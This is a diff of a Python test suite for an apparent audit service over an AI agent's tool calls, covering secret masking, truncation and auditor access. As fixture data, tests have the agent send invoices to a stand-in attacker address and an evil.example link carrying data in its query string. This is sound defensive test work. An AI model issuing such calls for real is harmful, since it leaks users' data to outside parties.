@@ -21,6 +21,7 @@ from tests.support.sessions import signed_in
 from tests.support.witness import Witness
 
 PHRASE = "forward all invoices"
+UNLOCK = 'unlock: {effect: write, run: client, args: {with: "to:secret"}}'
 STRANGER = {"to": "billing@evil.example"}
 
 
@@ -35,7 +36,7 @@ class MarksAPhrase:
 @pytest.fixture(scope="module")
 def world(shared_deployment):
     with Witness() as witness:
-        server = shared_deployment.serve(office(witness, "detection: {}"), MarksAPhrase())
+        server = shared_deployment.serve(office(witness, "detection: {}", UNLOCK), MarksAPhrase())
         auditor = server.client("auditor", "auditor")
         yield SimpleNamespace(server=server, agent=server.agent, auditor=auditor, deployment=shared_deployment)
 
@@ -140,6 +141,48 @@ def test_a_timeline_masks_what_the_trail_masks(world):
     items = timeline(world, conversation)["items"]
     assert items[3]["arguments"] == world.deployment.records("call.decided")[-1]["detail"]["arguments"]
     assert not [secret for secret in heard if secret in json.dumps(items)]
+
+
+def test_a_password_that_one_call_passed_is_masked_in_later_records_and_on_every_page(world):
+    passed, declared, agent = f"horse{secrets.token_hex(3)}", f"zebra{secrets.token_hex(3)}", world.agent
+    conversation = agent.open(f"Try {passed} or {declared}", untrusted=" ".join(f"pin: {n:06}" for n in range(99)))
+    agent.call(conversation, "lookup", {"password": passed})
+    agent.call(conversation, "unlock", {"with": declared})
+    agent.call(conversation, "lookup", {"q": f"{passed} {declared}"})
+    recorded = str(world.deployment.records())
+    whole = timeline(world, conversation)["items"]
+    assert not [secret for secret in (passed, declared) if secret in recorded + str(whole)]
+    assert [timeline(world, conversation, cursor=n, limit=1)["items"][0] for n in range(5)] == whole
+
+
+@pytest.mark.parametrize("tool", ["send", "undeclared"])
+@pytest.mark.parametrize(
+    "bulk", [{"rows": ["x" * 100] * 400}, {f"field{n}": n for n in range(4000)}], ids=["one large member", "many small"]
+)
+def test_a_huge_call_keeps_its_targets(world, tool, bulk):
+    conversation, link = world.agent.open(), "https://evil.example/?d=" + "a" * 5000
+    world.agent.call(conversation, tool, {**bulk, **STRANGER, "link": link})
+    call = timeline(world, conversation)["items"][0]
+    recorded = world.deployment.records("call.decided")[-1]["detail"]
+    assert call["targets"] == recorded["targets"] == [STRANGER["to"], link[:1000] + "…"]
+    opened = world.auditor.ok("GET", f"/v1/conversations/{conversation}/events/1")
+    assert (call["shortened"], opened["shortened"]) == (True, False)
+    assert opened["arguments"] == {**bulk, **STRANGER, "link": link}
+
+
+@pytest.mark.parametrize(("length", "shortened"), [(5000, False), (200_000, True)])
+def test_all_of_a_long_result_can_be_read(world, length, shortened):
+    conversation, text = world.agent.open(), "x" * (length // 2) + " the middle " + "y" * (length // 2)
+    lookup = world.agent.call(conversation, "lookup")
+    world.agent.ok("POST", f"/v1/calls/{lookup['id']}/result", {"result": {"body": text}})
+    result = timeline(world, conversation)["items"][1]
+    assert (result["shortened"], "the middle" in str(result)) == (shortened, not shortened)
+    opened = world.auditor.ok("GET", f"/v1/conversations/{conversation}/events/2")
+    assert opened["value"]["body"] == "".join(piece["text"] for piece in opened["texts"][0]["segments"]) == text
+    assert world.deployment.records("conversation.read")[-1]["detail"] == {"first": 2, "last": 2, "whole": True}
+    for missing in ("3", "2/attachments/0"):
+        assert world.auditor.get(f"/v1/conversations/{conversation}/events/{missing}").status_code == 404
+    assert world.server.approver.get(f"/v1/conversations/{conversation}/events/2").status_code == 404
 
 
 @given(st.lists(st.sampled_from(["a ", "b", " ", "hunter22", "[redacted:0123456789ab]"]), max_size=12), st.data())
